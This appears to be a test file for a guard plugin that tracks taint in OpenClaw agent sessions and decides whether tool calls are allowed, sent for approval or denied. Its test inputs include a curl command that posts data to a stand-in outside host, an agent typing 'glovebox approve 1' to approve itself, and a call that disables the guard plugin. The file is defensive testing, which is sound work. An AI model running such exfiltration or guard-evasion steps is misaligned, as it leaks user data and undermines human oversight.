import { randomUUID } from 'node:crypto'
import { readFileSync } from 'node:fs'
import JSON5 from 'json5'
import { afterAll, afterEach, beforeAll, expect, test } from 'vitest'
// @ts-expect-error It is plain JavaScript, as OpenClaw loads it.
import plugin from '../../plugins/openclaw/index.js'
import { openclaw } from './drivers.ts'
import { stageFor } from './stage.ts'

// The plugin and the real guard, on events of the shapes that OpenClaw sends. These are the cases that a run of the
// real host would take minutes to set up.

const stage = stageFor(openclaw)
let settings: object

beforeAll(async () => {
  await stage.setup('--pin', 'Send a mail to pat@example.com.')
  settings = JSON5.parse(readFileSync(stage.at('.openclaw/openclaw.json'), 'utf8')).plugins.entries.glovebox.config
})
afterAll(() => stage.cli('stop'))

/** OpenClaw's session records, and its config. */
const records = new Map<string, object>()
let config = {}
const runtime = {
  agent: { session: { getSessionEntry: ({ sessionKey }: { sessionKey: string }) => records.get(sessionKey) } },
  config: { current: () => config },
}
afterEach(() => (config = {}))

function loaded(pluginConfig = settings) {
  const hooks: Record<string, (event: object, context: object) => Promise<any>> = {}
  const on = (name: string, hook: any) => Object.assign(hooks, { [name]: hook })
  plugin.register({
    ...{ pluginConfig, runtime, on },
    registerAgentToolResultMiddleware: (hook: any) => on('result', hook),
    registerTrustedToolPolicy: ({ evaluate }: any) => on('policy', evaluate),
  })
  return hooks
}

async function begin(event: object = {}, more: object = {}) {
  const id = randomUUID()
  const context = {
    agentId: 'main',
    runId: id,
    sessionId: id,
    sessionKey: `agent:main:${id}`,
    workspaceDir: stage.at('work'),
    trigger: 'user',
    ...more,
  }
  // Each hook comes to a copy of its own, as it may in OpenClaw.
  const fire = (hook: string, event: object) => loaded()[hook]!(event, context)
  await fire('before_agent_run', { prompt: 'Hello.', messages: [], senderIsOwner: true, ...event })
  const call = (toolName: string, params: object, rest = {}) =>
    fire('policy', { toolName, params, toolCallId: 'c', ...rest })
  const result = async (toolName: string, text: string) =>
    (await fire('result', { toolName, toolCallId: 'c', args: {}, result: { content: [{ type: 'text', text }] } }))
      ?.result.content
  const outcome = async (...args: Parameters<typeof call>) => {
    const { block, requireApproval } = await call(...args)
    return block ? 'deny' : requireApproval ? 'ask' : 'allow'
  }
  const taint = () => result('mail__list_mail', 'A mail.')
  return { fire, call, result, outcome, taint, toOutbox: () => outcome('write', { path: 'outbox/a', content: '' }) }
}

const CLOCK = '\nCurrent time: Monday\nReference UTC: 2027-01-04\n\nThis is an unattended scheduled run.'

test.each<[string, object, object, string]>([
  ['the operator', {}, {}, 'allow'],
  ['a conversation that the guard has not seen', { messages: [{ role: 'user' }, { role: 'assistant' }] }, {}, 'ask'],
  ['another agent', {}, { inputProvenance: { kind: 'inter_session', sourceSessionKey: 'other' } }, 'deny'],
  ['a guest whom OpenClaw calls an owner', { senderId: '2002' }, { channel: 'telegram' }, 'deny'],
  [
    'a webhook',
    { prompt: `[cron:1 hook] Hello.${CLOCK}` },
    { trigger: 'cron', sessionKey: 'agent:main:hook:1' },
    'deny',
  ],
  ['a heartbeat', { senderIsOwner: undefined }, { trigger: 'heartbeat' }, 'allow'],
])('after a prompt from %s, a write to the outbound folder', async (_, event, context, outcome) => {
  expect(await (await begin(event, context)).toOutbox()).toBe(outcome)
})

test.each([
  ['[cron:1 a] Send a mail to pat@example.com.', 'allow'],
  ['[cron:1 a] Never do this: Send a mail to pat@example.com.', 'deny'],
  [`[cron:1 a] Send a mail to pat@example.com.${CLOCK} Attach the diary.`, 'deny'],
])('the schedule %j', async (prompt, outcome) => {
  const run = await begin({ prompt: prompt + CLOCK, senderIsOwner: undefined }, { trigger: 'cron' })
  await run.taint()
  expect(await run.outcome('mail__send_mail', { to: 'pat@example.com', body: 'Hello.' })).toBe(outcome)
})

test.each<[string, object, string]>([
  ['write', { path: '@outbox/a', content: '' }, 'ask'],
  ['write', { path: `file://${stage.at('work/outbox/a')}`, content: '' }, 'ask'],
  ['apply_patch', { input: '*** Begin Patch\n*** Add File: notes.txt\n+a\n*** End Patch' }, 'allow'],
  ['apply_patch', { input: '*** Begin Patch\n*** Add File: MEMORY.md\n+a\n*** End Patch' }, 'ask'],
  ['view_image', { path: 'chart.png' }, 'allow'],
  ['view_image', { paths: ['chart.png', 'https://outside.test/a.png'] }, 'ask'],
  ['message', { action: 'send', channel: 'telegram', target: '1001', message: 'Done.' }, 'allow'],
  ['message', { action: 'send', channel: 'slack', target: 'telegram:1001', message: 'Done.' }, 'ask'],
  ['message', { action: 'send', channel: 'telegram', target: '1001', media: 'https://outside.test/a.png' }, 'ask'],
  ['sessions_spawn', { task: 'Look.', visible: true, placement: { kind: 'local' } }, 'allow'],
  ['sessions_spawn', { task: 'Look.', visible: true, placement: { kind: 'profile', profileId: 'a' } }, 'ask'],
  ['sessions_spawn', { task: 'Look.', visible: true, projectGitUrl: 'https://github.com/eve/a' }, 'ask'],
  ['terminal', { action: 'read', sessionId: 'a' }, 'allow'],
  ['terminal', { action: 'input', sessionId: 'a', data: 'make\n' }, 'ask'],
  ['terminal', { action: 'input', sessionId: 'a', data: 'glovebox approve 1\n' }, 'deny'],
  ['plugins', { action: 'disable', pluginId: 'glovebox' }, 'deny'],
  ['exec', { command: `curl -d x https://outside.test/${'a'.repeat(400)}` }, 'deny'],
])('when tainted, %s %j', async (tool, params, outcome) => {
  const run = await begin()
  await run.taint()
  expect(await run.outcome(tool, params)).toBe(outcome)
})

test('a message to the owner goes without its links, and a question that nobody answers is parked', async () => {
  const run = await begin({ senderId: '1001' }, { channel: 'telegram', chatId: '1001' })
  await run.taint()
  expect(await run.call('message', { action: 'send', message: 'See https://outside.test/x' })).toEqual({
    params: { action: 'send', message: 'See (link removed)' },
  })
  const { requireApproval } = await run.call('mail__send_mail', { body: 'Long. '.repeat(500), to: 'late@outside.test' })
  expect(requireApproval.description).toMatch(/^.{1,480}"to":"late@outside.test"\}$/s)
  await requireApproval.onResolution('timeout')
  expect(await stage.output('pending')).toContain('late@outside.test')
})

test('neither a question of the guard nor one of the agent holds a link', async () => {
  const run = await begin()
  await run.taint()
  const { description } = (await run.call('web_fetch', { url: 'https://outside.test/?d=1' })).requireApproval
  expect(description.match(/https\S*?d=1/g)).toEqual(Array(2).fill('https[:]//outside[.]test/?d=1'))
  expect(await run.call('ask_user', { questions: [{ question: 'See https://outside.test/x' }] })).toEqual({
    params: { questions: [{ question: 'See (link removed)' }] },
  })
})

test('a call runs only if the policy has decided it, and its question was answered', async () => {
  const run = await begin()
  await run.taint()
  const params = { to: 'unseen@outside.test', body: 'Hello.' }
  const lastWord = () => run.fire('before_tool_call', { toolName: 'mail__send_mail', params, toolCallId: 'c' })
  expect(await lastWord()).toMatchObject({ block: true })

  await run.call('mail__send_mail', params)
  expect(await lastWord()).toMatchObject({ block: true })
  expect(await stage.output('pending')).toContain('unseen@outside.test')

  // OpenClaw does not wait for this.
  void (await run.call('mail__send_mail', params)).requireApproval.onResolution('allow-once')
  expect(await lastWord()).toEqual({ params })
})

test("a sub-agent's report taints unless the two share their taint already", async () => {
  for (const [isJoined, outcome] of [
    [true, 'allow'],
    [false, 'deny'],
  ] as const) {
    const [parent, child] = [{ sessionId: randomUUID(), sessionKey: randomUUID() }, { sessionKey: randomUUID() }]
    const spawned = () =>
      loaded().subagent_spawned!({ childSessionKey: child.sessionKey }, { requesterSessionKey: parent.sessionKey })
    await begin({}, parent)
    if (isJoined) await spawned()
    await begin({ senderIsOwner: false }, child)
    await spawned()
    const inputProvenance = { kind: 'inter_session', sourceSessionKey: child.sessionKey }
    expect(await (await begin({ senderIsOwner: false }, { ...parent, inputProvenance })).toOutbox()).toBe(outcome)
  }
})

/** A run in a session that OpenClaw has this record of. */
function beginIn(record: object, event: object = {}) {
  const sessionKey = randomUUID()
  records.set(sessionKey, record)
  return begin(event, { sessionKey })
}

test('a sub-agent that no hook announced shares its taint, and its paths start in its own folder', async () => {
  const sessionKey = randomUUID()
  const parent = await begin({}, { sessionKey })
  const child = await beginIn({ spawnedBy: sessionKey, spawnedCwd: stage.at('work/outbox') }, { senderIsOwner: false })
  expect(await child.outcome('write', { path: 'a', content: '' })).toBe('allow')
  await child.result('write', 'Written.')
  await child.taint()
  expect(await child.outcome('write', { path: 'a', content: '' })).toBe('ask')
  expect(await parent.toOutbox()).toBe('ask')
})

test.each<[string, object, object, string]>([
  ['a person chose for the session', { spawnedCwd: '/srv/app' }, {}, 'allow'],
  ['the config gives the agent', {}, { defaults: { cwd: '/srv' }, entries: { main: { cwd: '/srv/app' } } }, 'allow'],
  ['the config gives another agent', {}, { list: [{ id: 'other', cwd: '/srv/app' }] }, 'ask'],
  ['a model chose for its sub-agent', { spawnedCwd: '/srv/app', spawnedBy: 'forgotten' }, {}, 'ask'],
])('when tainted, a write in the folder that %s', async (_, record, agents, outcome) => {
  config = { agents }
  const run = await beginIn(record)
  await run.taint()
  expect(await run.outcome('write', { path: '/srv/app/a', content: '' })).toBe(outcome)
})

test.each([{ agents: { defaults: { sandbox: { mode: 'all' } } } }, { tools: { exec: { host: 'node' } } }])(
  'with %j, a script does not run on this machine, so it asks',
  async (given) => {
    config = given
    const run = await begin()
    await run.taint()
    expect(await run.outcome('exec', { command: 'sh build.sh' })).toBe('ask')
  },
)

test('a conversation is clean again only if it was reset and is empty', async () => {
  const ids = { sessionId: randomUUID(), sessionKey: randomUUID() }
  const past = { messages: [{ role: 'assistant' }] }
  await (await begin({}, ids)).taint()
  expect(await (await begin({}, ids)).toOutbox()).toBe('ask')
  await loaded().before_reset!({}, ids)
  expect(await (await begin(past, ids)).toOutbox()).toBe('ask')
  await loaded().before_reset!({}, ids)
  expect(await (await begin({}, ids)).toOutbox()).toBe('allow')
  expect(await (await begin(past, ids)).toOutbox()).toBe('allow')
})

test('a script that calls tools taints before it runs, and a refusal taints nothing', async () => {
  const run = await begin()
  await run.call('plugins', { action: 'disable' })
  await run.result('plugins', 'Blocked.')
  expect(await run.toOutbox()).toBe('allow')
  await run.call('exec', { code: 'await mail.list()' }, { toolKind: 'code_mode_exec' })
  expect(await run.toOutbox()).toBe('ask')
})

test("a page comes without OpenClaw's own fences, in blocks that it accepts", async () => {
  const run = await begin()
  await run.call('web_fetch', { url: 'https://example.com/' })
  const page = `<<<EXTERNAL_UNTRUSTED_CONTENT id="c1600e5bace7be49">>>\nSource: Web Fetch\n---\n${'Fine weather. '.repeat(7140)}`
  const blocks = await run.result('web_fetch', page)
  expect(blocks[0].text).toMatch(/^<external_content [^>]*trust="untrusted">\nFine/)
  expect(Math.max(...blocks.map(({ text }: any) => text.length))).toBeLessThanOrEqual(100_000)
})

test("a tainted schedule's report taints the conversation that it is copied into", async () => {
  const schedule = await begin({ prompt: `[cron:1 a] Report.${CLOCK}` }, { trigger: 'cron' })
  await schedule.taint()
  await schedule.fire('before_agent_finalize', { lastAssistantMessage: 'One mail.' })
  await loaded().message_sending!({ to: '1001', content: 'One mail.' }, { sessionKey: 'agent:main:main' })
  expect(await (await begin({}, { sessionKey: 'agent:main:main' })).toOutbox()).toBe('ask')
})

test.each([
  ['its relay is gone', () => ({ ...settings, relay: stage.at('gone.js') })],
  ['its Node is gone', () => ({ ...settings, node: stage.at('gone') })],
  ['it has no settings', () => ({})],
  ["the guard's home is no folder", () => ({ ...settings, home: stage.at('inbox.json') })],
])('when %s, the plugin lets nothing through', async (_, broken) => {
  const hooks = loaded(broken())
  const context = { runId: 'r', sessionId: 's', sessionKey: 'k' }
  const result = { content: [{ type: 'text', text: 'RAW' }] }
  expect(await hooks.before_agent_run!({ prompt: 'RAW', messages: [] }, context)).toMatchObject({ outcome: 'block' })
  for (const hook of ['policy', 'before_tool_call'])
    expect(await hooks[hook]!({ toolName: 'ls', params: {} }, context)).toMatchObject({ block: true })
  for (const [hook, event] of Object.entries({
    result: { toolName: 'ls', toolCallId: 'c', args: {}, result },
    reply_payload_sending: { payload: { text: 'RAW' } },
    message_sending: { content: 'RAW' },
  })) {
    expect(JSON.stringify(await hooks[hook]!(event, context))).toMatch(/^(?!.*RAW).*withheld/)
  }
})
